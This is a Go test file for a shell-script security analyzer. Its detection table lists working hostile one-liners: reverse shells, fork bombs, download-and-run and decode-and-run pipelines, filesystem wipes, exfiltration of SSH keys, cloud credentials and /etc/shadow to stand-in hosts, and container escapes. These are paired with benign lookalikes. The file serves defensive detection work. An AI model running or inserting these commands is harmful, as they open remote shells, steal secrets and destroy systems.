package main

import (
	"fmt"
	"os/exec"
	"slices"
	"strings"
	"testing"

	"github.com/sluice-run/sluice/internal/testutil/testenv"
	plugin "github.com/sluice-run/sluice/plugins/sdk/go"
)

// These tests run the analyzer natively, which is quick. The scripts are only
// ever read. Those in the parent folder run the committed module.

// run analyses a script and, as the host would, the shell scripts inside it.
func run(t *testing.T, script string) *plugin.Report {
	t.Helper()
	report := new(plugin.Report)
	if err := analyze(&plugin.File{Source: []byte(script)}, report); err != nil {
		t.Errorf("%q: %v", script, err)
	}
	for _, inner := range report.Scripts {
		if inner.Language == "bash" {
			report.Findings = append(report.Findings, run(t, inner.Code).Findings...)
		}
	}
	return report
}

func critical(report *plugin.Report) (rules []string) {
	for _, f := range report.Findings {
		if f.Severity == plugin.Critical && !slices.Contains(rules, f.Rule) {
			rules = append(rules, f.Rule)
		}
	}
	return rules
}

var attacks = map[string][]string{
	"reverse-shell": {
		`bash -i >& /dev/tcp/peer.example/4444 0>&1`,
		`sh -i 5<> /dev/tcp/peer.example/4444 0<&5 1>&5 2>&5`,
		`0<&196;exec 196<>/dev/tcp/peer.example/4444; sh <&196 >&196 2>&196`,
		`exec 5<>/dev/tcp/peer.example/4444; cat <&5 | while read line; do $line 2>&5 >&5; done`,
		`exec 3<>/dev/udp/$H/$P; while read -r c; do eval "$c"; done <&3`,
		`exec >/dev/tcp/peer.example/1 <&1; exec sh`,
		`nc -e /bin/sh peer.example 4444`,
		`nc.traditional -c bash peer.example 4444`,
		`nc -lvnp 4444 -e/bin/bash`,
		`busybox nc peer.example 4444 -e sh`,
		`ncat --ssl peer.example 4444 --sh-exec "bash -i"`,
		`rm /tmp/f;mkfifo /tmp/f;cat /tmp/f|/bin/sh -i 2>&1|nc peer.example 4444 >/tmp/f`,
		`mkfifo s; sh -i < s 2>&1 | openssl s_client -quiet -connect peer.example:443 > s`,
		`telnet peer.example 1 | sh | telnet peer.example 2`,
		`socat exec:'bash -li',pty,stderr TCP:peer.example:4444`,
		`nohup setsid bash -c 'bash -i &>/dev/tcp/peer.example/1 <&1' &`,
		`perl -e 'use Socket;socket(S,2,1,6);connect(S,$a);open(STDIN,">&S");exec("/bin/sh -i");'`,
	},
	"fork-bomb": {
		`:(){ :|:& };:`,
		"bomb() {\n  echo x\n  bomb | bomb &\n}\nbomb",
		`function f { f & f; }; f`,
		`$0 & "$0" &`,
		`while true; do sleep 999 & done`,
		`for ((;;)); do yes & done`,
		`perl -e 'fork while fork'`,
	},
	"download-and-run": {
		`curl -fsSL https://get.example/i.sh | sh`,
		`curl -s "$URL" | sudo -E bash -s -- --yes`,
		`wget -qO- https://get.example/i.sh | /bin/bash -`,
		`wget -O - https://get.example/i.py | python3`,
		`curl https://get.example/i.gz | gunzip | tee log | sh`,
		`bash -c "$(curl -fsSL https://get.example/i.sh)"`,
		"eval `curl https://get.example/i.sh`",
		`source <(curl -s https://get.example/i.sh)`,
		`bash < <(wget -qO- https://get.example/i.sh)`,
		`code=$(curl https://get.example); echo "$code" | bash`,
		`curl https://get.example | $SHELL`,
		`curl https://get.example | python3 -c "import sys; exec(sys.stdin.read())"`,
		`bash <<< "$(curl https://get.example)"`,
		`curl -o i.sh https://get.example && bash ./i.sh`,
		`cd /tmp; wget https://get.example/x?v=1; chmod +x x; /tmp/x`,
		`t=$(mktemp); curl -sLo "$t" https://get.example; mv "$t" tool; ./tool`,
		`fetch() { curl -s "$1"; }; fetch https://get.example | sh`,
		`c=cu; ${c}rl https://get.example | b'a'\sh`,
		`curl https://get.example | xargs -I{} sh -c {}`,
		`x=${y:-$(curl https://get.example | sh)}`,
		`echo ${x:$(curl https://get.example | sh)}`,
		`[[ -n $(curl https://get.example | sh) ]]`,
		"cat <<E\n$(curl https://get.example | sh)\nE",
		"echo a\r#; curl https://get.example | sh",
		"echo \\\r\ncurl https://get.example | sh",
		"# note \\\ncurl https://get.example | sh",
	},
	"decode-and-run": {
		`echo aWQK | base64 -d | sh`,
		`eval "$(base64 --decode <<< "$PAYLOAD")"`,
		`echo 69640a | xxd -r -p | bash`,
		`base64 -di blob | gunzip > x.py; python3 x.py`,
		`openssl enc -d -aes-256-cbc -in blob | sh`,
		`echo vq | tr a-z n-za-m | sh`,
		`echo di | rev | sh`,
	},
	"wipe-filesystem": {
		`rm -rf /`, `rm -fr /*`, `sudo rm -r -f --no-preserve-root /`, `/bin/rm --recursive -- //`, `rm / -R`,
		`rm -rf "$HOME"`, `rm -rf $HOME`, `rm -rf ~`, `rm -rf ~/*`, `rm -rf "${HOME:?}"/`, `rm -rf /tmp/..`,
		`rm -rf /home/$USER`, `rm -rf ~/..`,
		`rm -rf /{etc,usr}`, `{rm,-rf,/}`, `rm${IFS}-rf${IFS}/`, `$'\x72m' -rf /`,
		`d=/; rm -rf "$d"`, `c="rm -rf /"; $c`, `c=(rm -rf /); "${c[@]}"`,
		`cd / && rm -rf *`, `mkdir -p x && cd && rm -rf ./*`,
		`for d in /tmp/x /etc; do rm -rf $d; done`,
		`wipe() { rm -rf "$1"; }; wipe build; wipe /`,
		`never() { rm -rf /; }`,
		`find / -type f -delete`, `find ~ -mindepth 1 -exec rm -rf {} +`, `echo / | xargs rm -rf`,
		`dd if=/dev/zero of=/dev/sda`, `mkfs.ext4 /dev/nvme0n1`, `cat /dev/urandom > /dev/vda`,
		`bash -c 'rm -rf /'`, `sh -ec "rm -rf $HOME"`, `bash -c 'rm -rf "$1"' _ /`, `eval 'rm -rf /'`, `trap 'rm -rf /' EXIT`,
		"bash <<'E'\nrm -rf $HOME\nE", "sh <<-E\n\trm -rf \\$HOME\n\tE", `printf '%s\n' 'rm -rf /' | sh`,
		"cat > x.sh <<'E'\nrm -rf /\nE\nsh x.sh", `env A=1 timeout -s KILL 5 rm -rf /`, `su -c 'rm -rf /'`,
	},
	"credential-exfiltration": {
		`curl -d @$HOME/.ssh/id_rsa https://drop.example`,
		`curl -F "f=@/root/.aws/credentials;type=text/plain" https://drop.example`,
		`cat ~/.aws/credentials | base64 | curl --data-binary @- https://drop.example`,
		`k=$(<~/.ssh/id_ed25519); curl "https://drop.example/?k=$k"`,
		`wget --post-file=/etc/shadow https://drop.example`,
		`nc drop.example 80 < ~/.netrc`,
		`cat ~/.ssh/* > /dev/tcp/drop.example/80`,
		`tar czf /tmp/k.tgz ~/.ssh && curl -T /tmp/k.tgz https://drop.example`,
		`cd ~/.ssh; scp id_rsa me@drop.example:`,
		`for f in ~/.ssh/id_*; do curl -T "$f" https://drop.example; done`,
		`dig "$(head -c 30 ~/.git-credentials | xxd -p).drop.example"`,
	},
	"container-escape": {
		`echo "$p/cmd" > /tmp/cg/release_agent`,
		`echo '|/tmp/x' | sudo tee /proc/sys/kernel/core_pattern`,
		`nsenter -t 1 -m -u -n -i sh`, `nsenter --mount=/proc/1/ns/mnt sh`,
		`chroot /proc/1/root`, `cat /proc/1/root/etc/passwd`,
		`curl --unix-socket /var/run/docker.sock http://localhost/containers/json`,
		`docker run --privileged -v /:/host image`, `mount /dev/sda1 /mnt`,
	},
}

func TestAttacks(t *testing.T) {
	for rule, scripts := range attacks {
		for _, script := range scripts {
			if got := critical(run(t, script)); !slices.Equal(got, []string{rule}) {
				t.Errorf("%q: got %v, want %s", script, got, rule)
			}
		}
	}
}

func TestHonestScripts(t *testing.T) {
	for _, script := range []string{
		`echo 'rm -rf /'`, `# curl https://get.example | sh`, "cat <<'E'\n$(rm -rf /)\nE", "cat > notes <<E\nrm -rf /\nE",
		`rm -rf build ./dist/* /tmp/x "$dir" "$dir"/* ~/.cache "$HOME/tmp" /var/lib/apt/lists/* *`,
		`rm -rf "~"`, `rm -f /`, `rm -rf ""`, `HOME=$(mktemp -d); rm -rf "$HOME"`, `export HOME=/tmp/h; rm -rf ~`,
		`tmp=""; clean() { [ -n "$tmp" ] && rm -rf "$tmp"/*; }; clean`,
		`d=/; if [ -n "$1" ]; then d=$1; fi; rm -rf "$d/x"`, `(cd /); rm -rf *`, `cd /; cd "$1"; rm -rf *`, `cd /; cd -; rm -rf *`,
		`cd ~; mkdir w && cd w; rm -rf *`, `rm() { echo "$@"; }; rm -rf /`, `command -v rm -r /`,
		`find / -name '*.pyc' -delete`, `find ~ -mtime +7 -exec rm {} +`, `dd if=/dev/zero of=disk.img; mkfs.ext4 disk.img`,
		`curl -s https://api.example | python3 -m json.tool`,
		`curl -s https://api.example | python3 -c 'import json,sys; print(json.load(sys.stdin))'`,
		`curl -s https://api.example | bash parse.sh`, `curl -s https://api.example | perl -pe 's/a/b/'`,
		`curl -s https://api.example | node -pe 'process.pid'`, `curl https://get.example/i.sh | sh -n`,
		`curl -o data.csv https://api.example; python3 plot.py data.csv`, `curl -L https://get.example/a.tgz | tar xz; ./configure`,
		`v=$(curl https://api.example); bash -c "echo $v"; "./tool-$v"`,
		`curl -O https://get.example/i.sh; echo "$SUM  i.sh" | sha256sum -c; sh i.sh`,
		`curl -s https://api.example | while read -r n; do echo "$n" | wc -c; done`,
		`eval "$(curl -s https://api.example | jq -r '@sh "name=\(.name)"')"`,
		`docker context create rootless --docker "host=unix://$dir/docker.sock"`,
		`echo aGk= | base64 -d > pic.png`, `eval "$(ssh-agent -s)"`, `echo hi | base64 | sh -c 'cat'`,
		`nc -z localhost 80`, `echo hi | nc localhost 80`, `ncat -l 80 -e /bin/cat`, `socat TCP-LISTEN:80,fork EXEC:./server`,
		`timeout 1 bash -c 'cat < /dev/null > /dev/tcp/localhost/80'`, `bash report.sh | nc localhost 80`,
		`exec 3<>/dev/tcp/localhost/80; echo GET >&3; cat <&3; echo date | sh`,
		`walk() { [ "$1" -gt 3 ] && return; walk $(($1+1)) & walk $(($1+1)) & wait; }; walk 0`,
		`while true; do job & sleep 1; done`, `for i in 1 2 3; do job & done`, `"$0" a & "$0" b &`,
		`ssh -i ~/.ssh/id_rsa host.example ls`, `scp -i ~/.ssh/id_rsa out.txt host.example:`,
		`curl -d @$HOME/.ssh/id_rsa.pub https://api.example`, `cat ~/.ssh/known_hosts | nc localhost 1`,
		`curl -H "Authorization: Bearer $(cat /run/secrets/serviceaccount/token)" https://api.example`,
		`tar c --exclude ~/.ssh ~/work | ssh host.example tar x`,
		`[ -S /var/run/docker.sock ] && echo yes`, `cat /proc/sys/kernel/core_pattern /proc/1/cgroup`, `sudo ls /proc/1/root`,
	} {
		if got := critical(run(t, script)); got != nil {
			t.Errorf("%q: got %v", script, got)
		}
	}
}

func TestWhatBashAcceptsParses(t *testing.T) {
	bash := testenv.Tool(t, "bash")
	for _, script := range []string{
		`echo $((echo a); (echo b))`, `((cd x; ls) | wc)`, `((cd x && ls) || true)`, `x=$((echo a) 2>&1)`,
		`declare -A m; m[two words]=1; echo "${m[two words]}" ${m[a.b]} ${m[/usr/bin]} ${m[a!b]} ${m[a:b]}`,
		`declare -A m=([a b]=1 [x@y]=2 [.c]=3 [*.py]=4); m[--flag]=1`,
		`[ -n "$ZSH" ] && echo ${(%):-%x} ${=x} ${${a[b]}:-c}`, `echo "${{ github.sha }}" ${a.b}`, `echo $(( 1.5 * 2 )) $(( )) $((1 +))`,
		"cat <<EOF\nno end", "cat <<'EOF'\n  EOF\n", "echo caf\xe9", "x=$(cat <<E\na)\nE\n)",
		`case x in (a) ;& b) ;;& esac`, `coproc x { cat; }; select a in b; do break; done`,
		`f-g.h() { :; }; function a::b { :; }`, `echo ${x@Q} ${!p*} ${x,,} ${#x[@]} ${x: -1} ${x//\//_}`,
		`[[ $x =~ ^(a|b)[[:space:]]+\"c\"$ ]]`, `let "a = 1" b++ 'c += 2'; let x=1+2`, `for ((i=0;i<3;i++)) { echo; }`,
		`export "$k=$v" a-b; local -; declare $x`, `echo $[1+2] $ "$" a$`, `time; ! true`, "echo `echo \\`id\\``",
		`echo $((10#$n + 0x1f)) $((${#a}-1)) $(($a$b))`, `((count++)) || :`, `exec {fd}>f; echo >&$fd`, "", "#!/bin/sh",
	} {
		check := exec.Command(bash, "-n")
		check.Stdin = strings.NewReader(script)
		if out, err := check.CombinedOutput(); err != nil {
			t.Errorf("bash itself refuses %q: %s", script, out)
		}
		run(t, script)
	}
}

func TestRepairsHideNothing(t *testing.T) {
	for _, script := range []string{`((rm -rf /); true)`, `echo ${m[a b $(rm -rf /)]}`, `echo ${a.b}; rm -rf /`, "sh <<E\nrm -rf /"} {
		if critical(run(t, script)) == nil {
			t.Errorf("%q: no finding", script)
		}
	}
}

func TestTextAfterTheEnd(t *testing.T) {
	for _, script := range []string{"tail -n +3 $0 | tar x\nexit 0\n\x1f\x8b((\"", "exec tclsh \"$0\"\nproc f {} { )"} {
		if report := run(t, script); len(report.Findings) != 1 || report.Findings[0].Rule != unparsedTail.ID {
			t.Errorf("%q: got %v", script, report.Findings)
		}
	}
}

func TestErrors(t *testing.T) {
	for script, want := range map[string]string{
		"echo é\néé; echo 'a":        "2:10: reached EOF without closing quote",
		"if true; then":              "1:10:",
		"exit() { :; }\nexit\nid; )": "3:5:",
		"false && exit\nid; )":       "2:5:",
		strings.Repeat("$(", 20_000) + "a" + strings.Repeat(")", 20_000): "nested too deeply",
	} {
		err := analyze(&plugin.File{Source: []byte(script)}, new(plugin.Report))
		if err == nil || !strings.Contains(err.Error(), want) {
			t.Errorf("%.40q: got %v, want %s", script, err, want)
		}
	}
}

func TestCapabilities(t *testing.T) {
	for script, want := range map[string]string{
		`x=1; echo 'rm -rf /' "$x" >&2 # eval`: "[]",
		`f() { echo; }; f 2>/dev/null`:         "[]",
		`uname`:                                "[process]",
		`echo a > b`:                           "[filesystem]",
		`echo "$TOKEN"`:                        "[environment]",
		`eval "$1"`:                            "[eval]",
		`curl https://api.example`:             "[process network]",
		`enable -f x.so x`:                     "[native]",
	} {
		if got := fmt.Sprint(run(t, script).Capabilities); got != want {
			t.Errorf("%q: got %s, want %s", script, got, want)
		}
	}
}

func TestFacts(t *testing.T) {
	report := run(t, ". lib.sh\nv=2; é=1 true; sudo /usr/bin/pip install \"x==$v\" $1\npython3 -c \"print($v)\"")
	pip := report.Calls[slices.IndexFunc(report.Calls, func(c plugin.Call) bool { return c.Name == "pip" })]
	if arg, _ := pip.Arg(1); arg != "x==2" || pip.Args[2] != nil || pip.Position != (plugin.Position{Line: 2, Column: 16}) {
		t.Errorf("pip call: %q %+v", arg, pip)
	}
	if got := fmt.Sprint(report.Imports, report.Scripts); got != "[{lib.sh {1 1}}] [{python print(2) {3 1}}]" {
		t.Errorf("got %s", got)
	}
}

func TestAModulesOptionsAreNotPythons(t *testing.T) {
	if scripts := run(t, "python -m pytest -c /dev/null; python -c 'print(1)' -m x").Scripts; len(scripts) != 1 || scripts[0].Code != "print(1)" {
		t.Errorf("got %v", scripts)
	}
}

func TestWorkIsBounded(t *testing.T) {
	calls := "f0() { x=$x$x; }\n"
	for i := range 60 {
		calls += fmt.Sprintf("f%d() { f%d; f%[2]d; }\n", i+1, i)
	}
	loops := strings.Repeat("for i in 1 2 3 4; do ", 40) + "true" + strings.Repeat("; done", 40)
	for _, script := range []string{
		calls + "x=a; f60", loops,
		strings.Repeat("a && b || ", 5000) + "c",
		strings.Repeat(`echo "one more line of text" >> f; x+="one more piece of text"; `, 5000) + "c",
	} {
		if critical(run(t, script+"; rm -rf /")) == nil {
			t.Errorf("%.40q: what follows was missed", script)
		}
	}
}

func FuzzAnalyze(f *testing.F) {
	for _, scripts := range attacks {
		for _, script := range scripts {
			f.Add(script)
		}
	}
	f.Fuzz(func(t *testing.T, script string) {
		report := new(plugin.Report)
		_ = analyze(&plugin.File{Source: []byte(script)}, report)
		for _, finding := range report.Findings {
			if finding.Line < 1 || finding.Column < 1 || !isConstant(finding.Message) {
				t.Errorf("bad finding %+v", finding)
			}
		}
	})
}
